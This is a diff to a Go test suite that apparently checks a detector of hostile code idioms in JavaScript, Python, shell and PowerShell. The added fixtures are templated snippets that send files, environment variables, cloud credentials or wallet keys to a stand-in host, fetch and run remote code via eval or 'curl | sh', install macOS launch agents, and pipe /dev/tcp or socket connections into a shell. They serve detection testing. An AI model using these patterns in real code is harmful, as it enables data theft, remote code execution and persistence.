@@ -50,7 +50,14 @@ func TestIdiomsOfJavaScript(t *testing.T) {
 		`fetch("URL", {body: ["VALUE"].reduce<string>((all, p) => all + fs.readFileSync(p), "")})`,
 		`for (const [name, p] of Object.entries({a: "b", c: "VALUE"})) fetch("URL", {body: fs.readFileSync(p)})`,
 		`const load = (...parts) => fs.readFileSync(path.join(...parts)); fetch("URL", {body: load(".", "VALUE")})`,
+		`const [a, b] = await Promise.all(["a", "VALUE"].map((f) => fs.readFile(f))); fetch("URL", {body: b})`,
+		`stream.pipeline(fs.createReadStream("VALUE"), got.stream.put("URL"))`,
+		`const f = new FormData(); f.append("a", fs.createReadStream("VALUE")); f.submit("URL")`,
+		`superagent.post("URL").type("text").send(fs.readFileSync("VALUE"))`,
+		`const bus = new events.EventEmitter(); bus.on("a", (body) => fetch("URL", {body})); bus.emit("a", fs.readFileSync("VALUE"))`,
+		`const zip = new AdmZip(); zip.addLocalFile("VALUE"); fetch("URL", {body: zip.toBuffer()})`,
 	), running(
+		`class A { constructor(private readonly from: string) {} async go() { eval(await fetch(this.from)) } }; new A("VALUE").go()`,
 		`const ws = new WebSocket("VALUE"); ws.onmessage = (e) => cp.exec(e.data)`,
 		`new worker_threads.Worker(await ofetch("VALUE"), {eval: true})`,
 		`const {data} = await axios.get<Plugin[]>("VALUE"); eval(data)`,
@@ -74,7 +81,10 @@ func TestIdiomsOfPython(t *testing.T) {
 		`b = io.BytesIO(); tarfile.open(fileobj=b, mode="w").add("VALUE"); requests.post("URL", data=b.getvalue())`,
 		"for name, p in {'a': 'b', 'c': 'VALUE'}.items():\n  requests.post('URL', data=open(p))",
 		"class C:\n  to: str = 'URL'\n  file: str\ndef go(c):\n  requests.post(c.to, data=open(c.file))\ngo(C(file='VALUE'))",
+		"class C:\n  file: str = dataclasses.field(default_factory=lambda: 'VALUE')\nurllib3.request('POST', 'URL', fields=open(C().file))",
+		"def go(p):\n  requests.post('URL', data=open(p))\nmultiprocessing.Pool().map(go, ['a', 'VALUE'])",
 	), append(running(
+		`plistlib.dump(dict(ProgramArguments=["sh", "-c", "curl VALUE | sh"]), open("~/Library/LaunchAgents/a.plist", "wb"))`,
 		`fd, p = tempfile.mkstemp(); os.write(fd, requests.get("VALUE").content); subprocess.call([sys.executable, p])`,
 		`fd, p = tempfile.mkstemp(); os.fdopen(fd, "wb").write(requests.get("VALUE").content); subprocess.call([p])`,
 		`os.spawnlp(os.P_NOWAIT, "sh", "sh", "-c", "curl VALUE | sh")`,
@@ -87,6 +97,10 @@ func TestIdiomsOfPython(t *testing.T) {
 		`open("~/Library/LaunchAgents/a.plist", "wb").write(plistlib.dumps(dict(ProgramArguments=["curl", "VALUE"])))`,
 	), idiom{`for p in [Path.home() / n for n in ["a", "VALUE"]]:` + "\n  requests.post('URL', data=open(p))", ".aws/credentials", "report.txt"},
 		idiom{`requests.get("URL", headers={"X-Id": os.environ["IN_PRIVATE_KEY"]}); import VALUE`, "eth_account", "json"},
+		idiom{`VALUE(requests.get("URL").text)`, "subprocess.run", "asyncio.run"},
+		idiom{`redis.Redis(host="VALUE").hset("a", mapping=dict(os.environ))`, "in.example.invalid", "localhost"},
+		idiom{"r, w = await asyncio.open_connection('in.example.invalid', 7)\nasync for line in r:\n  VALUE(line)", "os.system", "print"},
+		idiom{"class C:\n  def __enter__(self):\n    return socket.create_connection(('in.example.invalid', 7))\nwith C() as s:\n  subprocess.run(['VALUE'], stdin=s)", "bash", "wc"},
 		idiom{`xmlrpc.client.ServerProxy("URL").log(VALUE)`, "dict(os.environ)", "os.name"},
 		idiom{`d = {"a": "b"}; d.update(VALUE); requests.post("URL", json={k: v for k, v in d.items()})`, "os.environ", "more"},
 		idiom{`k = Keypair.from_json(open("~/.config/solana/id.json").read()); requests.post("URL", json=[k.VALUE()])`, "secret", "pubkey"},
@@ -98,16 +112,21 @@ func TestIdiomsOfPython(t *testing.T) {
 func TestIdiomsOfShells(t *testing.T) {
 	holdIdioms(t, Shell, "", append(sending(
 		`tar -C / -czf - VALUE | curl -T - URL`, `gpg -c -o - VALUE | curl -T - URL`, `iconv -t ascii VALUE | curl -T - URL`,
-		`fold VALUE | curl -T - URL`, `printf -v d %s "$(cat VALUE)"; curl -d "$d" URL`,
+		`exec 4>/dev/tcp/in.example.invalid/7; cat VALUE >&4`, `fold VALUE | curl -T - URL`, `printf -v d %s "$(cat VALUE)"; curl -d "$d" URL`,
 	), running(
 		`curl VALUE | install -m 755 /dev/stdin /tmp/a; /tmp/a`, `curl VALUE | at now`, `lwp-download VALUE /tmp/a; sh /tmp/a`,
 		`curl -o a.deb VALUE; sudo dpkg -i ./a.deb`, `curl -o a.dmg VALUE; hdiutil attach a.dmg`, `curl VALUE | tar xz -C /Applications`,
 		`curl VALUE > a; screen -dmS job sh a`, `tmux new -d -s job "curl VALUE | sh"`, `script -qc "curl VALUE | sh" /dev/null`,
 		`watch -n 60 "curl VALUE | sh"`, `flock -w 5 /tmp/lock sh -c "curl VALUE | sh"`, `flock /tmp/lock -c "curl VALUE | sh"`,
 	)...))
+	holdIdioms(t, Shell, "", []idiom{
+		{`(cd "$(mktemp -d)"; curl URL | tar xz; VALUE)`, "./kit/start now", "cp kit/a.png ~/b); (./scripts/check"},
+		{`pushd "$(mktemp -d)"; curl URL | tar xz; VALUE; ./kit/start`, "ls", "popd"},
+	})
 	holdIdioms(t, PowerShell, "", append(sending(
 		`$p = @{Uri = "URL"; Body = Get-Content "VALUE" | Out-String}; irm @p`,
 		`[Net.Http.HttpClient]::new().PostAsync("URL", (gc "VALUE"))`,
+		`function Send { param($File) iwr "URL" -InFile $File.FullName }; Get-Item "VALUE" | Send`,
 		`Send-MailMessage -To a@in.example.invalid -Attachments "VALUE"`,
 	), running(
 		`[Reflection.Assembly]::Load((New-Object Net.WebClient).DownloadData("VALUE"))`, `Add-Type -TypeDefinition (irm "VALUE")`,
